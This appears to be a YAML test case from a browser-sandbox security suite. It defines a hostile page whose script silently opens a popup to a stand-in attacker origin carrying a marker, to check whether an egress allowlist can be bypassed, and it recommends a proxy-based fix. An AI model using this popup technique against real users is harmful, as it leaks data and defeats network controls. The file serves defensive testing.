id: browser/popup
kind: hostile
purpose: Opens the attacker's page in a new window, with no click.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Interception in one page misses this.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(async () => {
        const popup = open("{{attacker-web.origin}}/{{mark}}");
        if (!popup) throw "the popup was blocked";
        try {
          while (!popup.closed && popup.location.href === "about:blank") await sleep(20);
        } catch {
          // It has left this origin.
        }
      });
    </script>
